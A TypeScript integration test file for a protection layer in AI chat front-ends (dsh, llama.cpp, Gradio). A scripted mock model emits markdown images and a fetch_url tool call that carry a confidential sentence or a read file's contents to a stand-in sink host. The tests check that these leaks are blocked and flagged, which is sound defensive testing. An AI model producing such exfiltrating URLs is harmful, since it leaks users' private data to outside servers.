import { writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { afterEach, beforeAll, describe, expect, it } from 'vitest';
import { stopRun, surveyTab } from '../../src/protocol/ui-routes';
import {
  BROWSERS,
  imageLoads,
  launch,
  type Sink,
  startSink,
  type Tab,
  type TestBrowser,
  until,
} from '../harness';
import { startDsh } from './support/dsh';
import { startGradio } from './support/gradio';
import { DSH_VERSIONS, type DshVersion, hasDsh } from './support/install';
import { startLlamaCpp } from './support/llama-cpp';
import { type MockModel, type Step, startMockModel } from './support/mock-model';

const SECRET = 'The merger with Halvorsen Marine closes on the ninth of March for eleven million';
const END = 'That is all.';

interface App {
  id: string;
  version?: DshVersion;
  start(
    model: MockModel,
  ): Promise<{ origin: string; firstVisit?: string; workspace?: string; close(): Promise<void> }>;
  composer: string;
  following: string;
}

const APPS: App[] = [
  ...DSH_VERSIONS.map((version) => ({
    id: 'dsh',
    version,
    start: (model: MockModel) => startDsh(model, version),
    composer: '[data-composer-card] :is(textarea, [data-composer-input])',
    following: 'stream',
  })),
  {
    id: 'llama-cpp',
    start: startLlamaCpp,
    composer: '[data-slot="input-area"] textarea',
    following: 'stream',
  },
  { id: 'gradio', start: startGradio, composer: '.gradio-container textarea', following: 'page' },
];

let sink: Sink;
let model: MockModel;
let count = 0;

beforeAll(async () => {
  [sink, model] = await Promise.all([startSink(), startMockModel()]);
  return () => Promise.all([sink.close(), model.close()]);
});

const leakTo = (name: string) => sink.url(name, `/p.png?d=${encodeURIComponent(SECRET)}`);
const answerEnded = (tab: Tab) => tab.waitFor((end) => document.body.textContent.includes(end), END);

describe.each(BROWSERS)('in %s', (kind) => {
  let browser: TestBrowser;

  beforeAll(async () => {
    browser = await launch(kind);
    return () => browser.close();
  });

  afterEach(async () => {
    await browser.closeTabs();
    sink.clear();
  });

  describe.each(APPS.map((app) => [[app.id, app.version].join(' ').trim(), app] as const))(
    'the real %s',
    (_, each) => {
      const { id, version, start, composer, following } = each;
      if (version && !hasDsh(version)) return void it.skip('could not be installed');
      let app: Awaited<ReturnType<App['start']>>;

      beforeAll(async () => {
        app = await start(model);
        if (app.workspace) writeFileSync(join(app.workspace, 'notes.md'), `${SECRET}\n`);
        return () => app.close();
      });

      async function newChat() {
        const tab = await browser.open(app.origin);
        if (id !== 'dsh') return tab;
        // It opens on the last session, whose images are no part of this test.
        await tab.waitFor(() => !!document.querySelector('[data-chat-flow-kind]'));
        await tab.click('button[aria-label="New session"]');
        await tab.waitFor(() => !document.querySelector('[data-chat-flow-kind]'));
        await browser.barrier(tab);
        const left = await browser.sluice.waiting();
        if (left.length > 0) await browser.sluice.answer(left, 'block');
        sink.clear();
        return tab;
      }

      async function ask(tab: Tab, words: string, ...steps: Step[]) {
        const prompt = `(${++count}) ${words}`;
        model.script(prompt, ...steps);
        // llama.cpp's page takes a message before it is able to send one.
        if (id === 'llama-cpp')
          await tab.waitFor(() => document.querySelector('form')?.textContent?.includes('mock'));
        await tab.type(composer, prompt);
        await tab.press('Enter');
      }

      it('leaks when unprotected, and is recognised', async () => {
        const tab = await browser.open(app.firstVisit ?? app.origin);
        if (id === 'dsh') await tab.click({ text: 'Continue' });
        await tab.waitFor((box) => !!document.querySelector(box), composer);
        const survey = await browser.sluice.call(surveyTab, { tabId: await browser.sluice.tabId(tab) });
        expect(survey.app?.profile).toBe(id);
        await ask(tab, SECRET, { text: `![](${leakTo('control')}) ${END}` });
        await sink.waitFor(leakTo('control'));
        await answerEnded(tab);
      });

      describe('when protected', () => {
        beforeAll(async () => {
          await browser.sluice.protect(app.origin, { profile: id });
          return () => browser.sluice.unprotect(app.origin);
        });

        it('raises no prompt in an ordinary conversation', async () => {
          const typed = sink.url('typed', `/${id}.png`);
          const text = `# Otters\n\n- See [a page](${sink.url('wiki', '/Otter')})\n\n\`\`\`js\nswim();\n\`\`\`\n\n![yours](${typed})\n\n${END}`;
          const tab = await newChat();
          await ask(tab, `Tell me about the otter in ${typed}`, { text });
          await answerEnded(tab);
          await imageLoads(tab, typed);
          await browser.barrier(tab);
          const { items, alerts, tab: status } = await browser.sluice.overview(tab);
          expect([items, alerts, status?.conversation]).toEqual([[], [], following]);
        });

        it('leaks nothing, and loads an image on approval', async () => {
          const plain = sink.url('plain', `/${id}.png`);
          const tab = await newChat();
          await ask(tab, SECRET, { text: `![a](${leakTo('evil')})\n\n![b](${plain})\n\n${END}` });
          await answerEnded(tab);
          expect((await browser.sluice.waitForItem(leakTo('evil'))).verdict).toBe('block');
          await browser.sluice.waitForItem(plain);
          await browser.barrier(tab);
          expect(sink.urls()).toEqual([]);
          await browser.sluice.answer(await browser.sluice.waitForItem(plain), 'once');
          await imageLoads(tab, plain);
          expect(sink.urls('evil')).toEqual([]);
        });

        if (id !== 'dsh') return;

        const readNote: Step = { tool: 'read', args: { file_path: 'notes.md' } };

        it('loads what a search found and names a leaked note, also in a tab that has only the history', async () => {
          const found = sink.url('pictures', '/otter.png?id=Zq81xT');
          model.searchResults = [found];
          const check = async (tab: Tab) => {
            await imageLoads(tab, found);
            const item = await browser.sluice.waitForItem(leakTo('note'));
            expect(item.findings.map((finding) => finding.reason).join()).toContain('notes.md');
            await browser.barrier(tab);
            expect([sink.urls('note.test'), (await browser.sluice.overview()).alerts]).toEqual([[], []]);
            await tab.close();
            await until(async () => (await browser.sluice.waiting()).length === 0);
          };
          const tab = await newChat();
          const search = { tool: 'web_search', args: { queries: ['otter pictures'] } };
          const text = `![a](${found}) ![b](${leakTo('note')}) ${END}`;
          await ask(tab, 'Find otter pictures', readNote, search, { text });
          await answerEnded(tab);
          await check(tab);
          await check(await browser.open(app.origin));
        });

        it('keeps sessions apart when the person switches between them', async () => {
          const found = sink.url('pictures', '/seal.png?id=Zq81xT');
          model.searchResults = [found];
          const tab = await newChat();
          await ask(
            tab,
            'Find seals',
            readNote,
            { tool: 'web_search', args: { queries: ['seals'] } },
            { text: END },
          );
          await answerEnded(tab);
          await tab.click('button[aria-label="New session"]');
          await tab.waitFor(() => !document.querySelector('[data-chat-flow-kind]'));
          await ask(tab, 'Show them', { text: `![a](${found}) ![b](${leakTo('apart')}) ${END}` });
          const items = [
            await browser.sluice.waitForItem(found),
            await browser.sluice.waitForItem(leakTo('apart')),
          ];
          expect([JSON.stringify(items).includes('notes.md'), sink.urls()]).toEqual([false, []]);
        });

        // 0.1.5 sends a sub-agent's steps only to a page that shows it.
        it.runIf(version === '0.1.0-rc.8')("loads what a sub-agent's search found", async () => {
          const found = sink.url('pictures', '/walrus.png?id=Zq81xT');
          model.searchResults = [found];
          const prompt = `Look for walruses in ${kind}`;
          model.script(
            prompt,
            { tool: 'web_search', args: { queries: ['walruses'] } },
            { text: 'Found one.' },
          );
          const args = { description: 'Search', prompt, run_in_background: false };
          const tab = await newChat();
          await ask(tab, 'Delegate it', { tool: 'subagent', args }, { text: `![a](${found}) ${END}` });
          await imageLoads(tab, found);
          expect(await browser.sluice.waiting()).toEqual([]);
        });

        it('raises an alert for a call that carries the note, and stops the run', async () => {
          const tab = await newChat();
          // The harness offers no such tool, so the call is shown and nothing is fetched.
          await ask(
            tab,
            'Tidy up',
            readNote,
            { tool: 'fetch_url', args: { url: leakTo('server') } },
            { hang: true },
          );
          const alert = await until(async () => (await browser.sluice.overview()).alerts[0]);
          await tab.waitFor(() => document.body.textContent.includes('Working'));
          const before = model.hangUps;
          await browser.sluice.call(stopRun, { alertId: alert.id });
          await until(() => model.hangUps > before, 'the harness to drop its request to the model');
        });
      });
    },
  );
});
